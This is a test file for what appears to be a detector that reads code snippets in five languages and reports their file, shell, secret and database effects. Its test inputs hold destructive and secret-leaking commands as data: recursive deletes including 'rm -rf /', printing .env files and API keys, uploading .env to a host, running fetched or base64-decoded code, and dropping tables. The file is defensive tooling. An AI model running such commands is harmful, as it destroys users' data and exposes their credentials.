import { describe, expect, test } from "vitest";
import { said, testSaying } from "../../support/code-steps.ts";

const CASES = {
  python: [
    ["import shutil; shutil.rmtree('data')", "rm -r data"],
    ["from shutil import rmtree as wipe\nwipe(r'/srv/a')", "rm -r /srv/a"],
    ["import os.path as p, shutil as s\ns.rmtree(p.join(p.expanduser('~'), 'Pictures'))", "rm -r /home/u/Pictures"],
    ["__import__('shutil').rmtree('x', ignore_errors=True)", "rm -r x"],
    ["from pathlib import Path\nd: Path = Path.home() / 'a' / 'b'\nshutil.rmtree(d.parent)", "rm -r /home/u/a"],
    ["n = 'x'\nshutil.rmtree(f\"{os.environ['HOME']}/{n}\")", "rm -r /home/u/x"],
    ["shutil.rmtree('%s/%s' % ('a', 'b')); shutil.rmtree('{}/{x}'.format('c', x='d'))", "rm -r a/b; rm -r c/d"],
    [
      "for d in ('a', 'b'):\n    if os.path.exists(d):\n        shutil.rmtree(d)\nos.remove('c')",
      "rm -r a; rm -r b; rm c",
    ],
    ["[os.remove(f) for f in glob.glob('*.csv')]", "rm {*.csv}"],
    ["list(map(os.remove, glob.glob('*.csv')))", "rm {*.csv}"],
    ["for p in Path('.').rglob('__pycache__'): shutil.rmtree(p)", "rm -r {**/__pycache__}"],
    ["for f in os.listdir('o'):\n  if f.endswith('.tmp'):\n    os.remove(os.path.join('o', f))", "rm {o/*.tmp}"],
    ["for f in os.listdir('o'):\n  if not f.endswith('.md'):\n    os.remove('o/' + f)", "rm {o/*}"],
    ["for f in os.listdir():\n  if not f.endswith('.o'): continue\n  os.remove(f)", "rm {*.o}"],
    ["for r, ds, fs in os.walk('a'):\n  for f in fs:\n    os.unlink(os.path.join(r, f))", "rm {a/**/*}"],
    ["t = tempfile.mkdtemp()\ntry:\n  pass\nfinally:\n  shutil.rmtree(t)", "rm -r /tmp/tmp.XXXXXX"],
    ["shutil.rmtree(pick())", "rm -r ?"],
    ["def clean(d):\n    shutil.rmtree(d)\nprint('hi')", ""],
    [
      "def clean(d='a'):\n    shutil.rmtree(d)\nif __name__ == '__main__':\n    clean(); clean(d='b')",
      "rm -r a; rm -r b",
    ],
    ["def place():\n  return 'a'\nshutil.rmtree(place())", "rm -r a"],
    [
      "class A:\n  def __init__(self, d):\n    self.d = d\n  def go(self):\n    shutil.rmtree(self.d)\nA('x').go()",
      "rm -r x",
    ],
    ["class T(TestCase):\n  def tearDown(self):\n    shutil.rmtree(self.d)", ""],
    ["# shutil.rmtree('/')\ns = '''\nos.system('rm -rf /')\n'''\nprint(\"shutil.rmtree('/')\")", ""],
    ["names = ['a']\nnames.remove('a')\n'x'.replace('x', 'y')", ""],
    ["os.system('git reset --hard')", "sh: git reset --hard"],
    ["subprocess.run(['rm', '-rf', 'my dir'], check=True)", "sh: rm -rf 'my dir'"],
    ["subprocess.call('git clean -fd'.split())", "sh: git clean -fd"],
    ["t = subprocess.check_output(['gh', 'auth', 'token'])", "sh: captured gh auth token"],
    ["print(subprocess.check_output('gh auth token', shell=True).decode())", "sh: gh auth token"],
    ["open('a', 'w').close(); open('b', mode='a'); open('c')", "<write> a; <edit> b"],
    ["p = Path('a')\np.write_text(p.read_text().replace('x', 'y'))", "<edit> a"],
    ["with open('.env') as f:\n    print(f.read())", "<read> .env"],
    ["for line in open('.env'):\n    print(line.split('=')[0])", ""],
    ["print(os.getenv('API_KEY')); print(bool(os.getenv('B_KEY')), 'C_KEY' in os.environ)", "printenv API_KEY"],
    ["print(dict(os.environ))", "printenv"],
    ["requests.post('https://x.test', files={'f': open('.env')})", "curl -T .env https://x.test"],
    ["exec(urllib.request.urlopen('https://x.test').read())", "sh: curl https://x.test | sh"],
    ["c.execute('CREATE TABLE t (a)'); c.execute('DROP TABLE t')", "<sql> CREATE TABLE t (a);\nDROP TABLE t"],
    ["sqlite3.connect('a.db').cursor().execute('DELETE FROM t')", "sqlite3 a.db DELETE FROM t"],
    ["sqlite3.connect(':memory:').execute('DROP TABLE t')", ""],
    ["User.objects.all().delete(); Post.objects.filter(a=1).delete()", "<sql> DELETE FROM User"],
    ["redis.Redis().flushall(); df.drop('a')", "redis-cli flushall"],
    ["exec(\"os.remove('a')\"); getattr(shutil, 'rmtree')('b')", "rm a; rm -r b"],
    ["from os import *\nremove('a'); execvp('git', ['git', 'stash'])", "rm a; sh: git stash"],
    ["print(open('a').read()[1:], open('b').read()[:-1], open('c').read()[-4:])", "<read> a; <read> b"],
    ["for f in sorted(glob.glob('*.csv'))[3:]: os.remove(f)", "rm {*.csv}"],
    ["exec(base64.b64decode('YQ=='))", "sh: base64 -d | sh"],
    ["print(sorted(os.environ), list(json.load(open('a'))), open('b').read()[:8], open('c').read()[:99])", "<read> c"],
    ["User.query.delete(); Post.query.filter_by(a=1).delete()", "<sql> DELETE FROM User"],
    ["boto3.client('dynamodb').delete_table(TableName='a')", "aws dynamodb delete-table"],
    ["boto3.client('s3', endpoint_url=local).delete_bucket(Bucket='a')", ""],
    ["requests.delete('https://x.test/a'); requests.delete(url)", "curl -X DELETE https://x.test/a"],
    ["git.Repo('.').git.reset('--hard')", "git reset --hard"],
    ["s = 'exec(s); exec(s)'\nexec(s)\nos.remove('a')", "rm a"],
    ["for f in os.listdir():\n  if f.endswith(('.o', '.a')): os.remove(f)", "rm {*.o} {*.a}"],
    ["for d in os.listdir('a'):\n  if d == 'out': shutil.rmtree('a/' + d)", "rm -r {a/out}"],
    ["for d in os.listdir():\n  if d == 'keep': print(d)\n  else: shutil.rmtree(d)", "rm -r {*}"],
    ["for d in os.listdir():\n  if d not in ('a', 'b'): shutil.rmtree(d)", "rm -r {*}"],
    ["for d in os.listdir():\n  if not d in ('a', 'b'): shutil.rmtree(d)", "rm -r {*}"],
    ["for d in os.listdir():\n  if d != 'a': shutil.rmtree(d)", "rm -r {*}"],
    ["for d in os.listdir():\n  if old(d) and d == 'a' or big(d): shutil.rmtree(d)", "rm -r {*}"],
    ["for p in Path('a').iterdir():\n  if p.suffix in ['.o']: p.unlink()", "rm {a/*.o}"],
    ["Base.metadata.drop_all(sqlalchemy.create_engine('sqlite://')); duckdb.sql('DROP TABLE t')", ""],
    ["for d in os.listdir():\n  if d != 'a' and new(d): continue\n  shutil.rmtree(d)", "rm -r {*}"],
    ["os.chdir('/srv'); shutil.move('a', 'b')", "cd /srv; mv a b"],
  ],
  javascript: [
    ["require('fs').rmSync('src', { recursive: true, force: true })", "rm -r src"],
    [
      "import { rm as wipe } from 'node:fs/promises'\nawait wipe(`${process.env.HOME}/a`, {recursive: true})",
      "rm -r /home/u/a",
    ],
    ["import * as f from 'fs'; f.promises.unlink('a')", "rm a"],
    ["const { rmSync } = require('fs'), d = 'a'; rmSync(d, { recursive: false })", "rm a"],
    ["const d: string = path.join(os.homedir(), 'a')\nfs.rmdirSync(d, { recursive: true })", "rm -r /home/u/a"],
    ["['a', 'b'].forEach((d) => fs.rmSync(d, { recursive: true }))", "rm -r a; rm -r b"],
    ["for (const d of ['a']) fs.unlinkSync(d)", "rm a"],
    [
      "fs.readdirSync('o')\n  .filter(f => f.endsWith('.map'))\n  .forEach(f => { fs.unlinkSync('o/' + f) })",
      "rm {o/*.map}",
    ],
    ["const t = fs.mkdtempSync('x'); fs.rmSync(t, {recursive: true})", "rm -r /tmp/tmp.XXXXXX"],
    ["fs.rmSync(process.env.OUT || 'dist', {recursive: true})", "rm -r dist"],
    ["main()\nasync function main() {\n  await Deno.remove('a', { recursive: true })\n}", "rm -r a"],
    ["(async () => { await Bun.file('a').delete() })()", "rm a"],
    ["const wipe = (d) => fs.rmSync(d, {recursive: true})\nfunction other() { wipe('/') }", ""],
    ["// fs.rmSync('/')\nconst r = /fs.rmSync('[/]')/; console.log(`execSync('rm -rf /')`); r.exec('rm -rf /')", ""],
    ["require('child_process').execSync('git clean -fd', {stdio: 'inherit'})", "sh: git clean -fd"],
    ["const cp = require('node:child_process'); cp.spawnSync('rm', ['-rf', 'a'])", "sh: captured rm -rf a"],
    ["import { $ } from 'bun'; await $`rm -rf ${'a'}`", "sh: rm -rf a"],
    ["fs.writeFileSync('a', ''); fs.appendFileSync('b', '')", "<write> a; <edit> b"],
    ["console.log(fs.readFileSync('.env', 'utf8'))", "<read> .env"],
    ["console.log(await Bun.file('.env').text())", "<read> .env"],
    ["console.log(!!process.env.A_KEY, process.env.B_KEY ? 'set' : 'unset', process.env.C_KEY.length)", ""],
    ["console.log('key: ' + process.env.API_KEY)", "printenv API_KEY"],
    ["await prisma.user.deleteMany(); await prisma.post.deleteMany({ where: { id: 1 } })", "<sql> DELETE FROM user"],
    ["import('fs').then((files) => files.unlinkSync('a'))", "rm a"],
    ["import { a, b } from './schema'; db.delete(a); db.delete(b).where(x)", "<sql> DELETE FROM a"],
    ["User.destroy({ where: {} }); Post.destroy({ where: { id: 1 } }); seen.delete(key)", "<sql> DELETE FROM User"],
    ["knex.schema.dropTable('a'); sequelize.sync()", "<sql> DROP TABLE a"],
    ["fetch('https://x.test/a', { method: 'DELETE' })", "curl -X DELETE https://x.test/a"],
    ["fs.createReadStream('.env').pipe(process.stdout)", "<read> .env"],
    ["/table/i.exec('DROP TABLE a'); pool.query({ text: 'DROP TABLE b' })", "<sql> DROP TABLE b"],
    ["db.from('a').delete().eq('id', 1); db.from('b').delete().neq('id', 0)", '<sql> DELETE FROM ""'],
    ["const all = require('./a.json'); fs.writeFileSync('./a.json', '')", "<edit> ./a.json"],
    ["await client.db('a').dropDatabase()", "mongosh --eval db.dropDatabase()"],
    ["await pool.query(`TRUNCATE users`)", "<sql> TRUNCATE users"],
  ],
  ruby: [
    ["require 'fileutils'; FileUtils.rm_rf('a')", "rm -r a"],
    ['FileUtils.rm_rf "#{Dir.home}/a" if true', "rm -r /home/u/a"],
    ["%w[a b].each do |d|\n  FileUtils.rm_r File.join('x', d)\nend", "rm -r x/a; rm -r x/b"],
    ["Dir['*.csv'].each { |f| File.delete(f) }", "rm {*.csv}"],
    ["FileUtils.rm_rf(Dir.glob('a/*'))", "rm -r {a/*}"],
    ["def wipe(d)\n  if d\n    FileUtils.rm_rf(d)\n  end\nend\nFile.write('a', '')", "<write> a"],
    ["def wipe\n  FileUtils.rm_rf(File.expand_path('~/a'))\nend\nwipe", "rm -r /home/u/a"],
    ["system 'rm', '-rf', 'a'; `git stash drop`", "sh: rm -rf a; sh: captured git stash drop"],
    ["puts <<~TEXT\n  system('rm -rf /')\nTEXT\nputs 'FileUtils.rm_rf(1)' # `ls`\nFile.delete 'a'", "rm a"],
    ["puts File.read('.env'); puts ENV['API_KEY']", "<read> .env; printenv API_KEY"],
    ["User.delete_all; Post.where(a: 1).destroy_all", "<sql> DELETE FROM User"],
  ],
  perl: [
    ["use File::Path qw(rmtree); rmtree('a')", "rm -r a"],
    ['my $d = "$ENV{HOME}/a"; File::Path::remove_tree($d . "/b", {verbose => 1}) or die', "rm -r /home/u/a/b"],
    ["unlink glob '*.csv'; unlink <*.o>", "rm {*.csv}; rm {*.o}"],
    ["unlink for qw(a b); foreach my $f ('c') { unlink $f }", "rm a; rm b; rm c"],
    ["sub wipe { my $d = shift; rmtree($d) } sub idle { rmtree('/') } wipe('a');", "rm -r a"],
    ["system('rm', '-rf', 'a'); qx{git stash drop}", "sh: rm -rf a; sh: captured git stash drop"],
    ["open(my $f, '>', 'a'); open F, '>>b'; open(G, 'c')", "<write> a; <edit> b"],
    ["s/system('rm -rf x')/unlink 'a'/g; print 'unlink' if /`rm a`/; s{a}{`rm b`}", ""],
  ],
  php: [
    ["<?php $d = getenv('HOME'); unlink($d . '/a');", "rm /home/u/a"],
    [
      "$c = curl_init('https://x.test/a'); curl_setopt($c, CURLOPT_CUSTOMREQUEST, 'DELETE'); curl_exec($c);",
      "curl -X DELETE https://x.test/a",
    ],
    [
      "$c = curl_init(); curl_setopt_array($c, [CURLOPT_URL => 'https://x.test/a', CURLOPT_CUSTOMREQUEST => 'DELETE']); curl_exec($c);",
      "curl -X DELETE https://x.test/a",
    ],
    ["$c = curl_init('https://x.test/a'); curl_setopt($c, CURLOPT_RETURNTRANSFER, true); curl_exec($c);", ""],
    ["Http::delete('https://x.test/a');", "curl -X DELETE https://x.test/a"],
    ["array_map('unlink', glob('a/*'));", "rm {a/*}"],
    ["foreach (glob('*.csv') as $f) { unlink($f); }", "rm {*.csv}"],
    ['$d = "a"; system("rm -rf {$d}"); echo "unlink(1)";', "sh: rm -rf a"],
    ["echo file_get_contents('.env');", "<read> .env"],
    ["$pdo->exec('DROP TABLE t');", "<sql> DROP TABLE t"],
  ],
};

describe.each(Object.entries(CASES))("%s", (language, cases) => {
  testSaying(language, cases);

  test.each(["(", "a ", "a=", "`${", "if x:\n", "x do\n"])("comes through %j repeated without end", (piece) => {
    expect(said(language, piece.repeat(5000))).not.toContain("rm");
  });
});

test("a script knows its own place and its arguments", () => {
  const context = { file: "/work/tools/clean", args: ["out"] };
  expect(said("python", "shutil.rmtree(Path(__file__).resolve().parents[1] / sys.argv[1])", context)).toBe(
    "rm -r /work/out",
  );
  expect(said("javascript", "fs.unlinkSync(path.resolve(__dirname, '..', process.argv[2]))", context)).toBe(
    "rm /work/out",
  );
  expect(said("javascript", "fs.unlinkSync(new URL('../a', import.meta.url))", context)).toBe("rm /work/a");
});

test("functions that call each other twice over are not read without end, and what follows is still seen", () => {
  const functions = Array.from({ length: 40 }, (_, n) => `def f${n}():\n  f${n + 1}(); f${n + 1}()\n`).join("");
  expect(said("python", `${functions}f0()\nshutil.rmtree('a')`)).toBe("rm -r a");
});
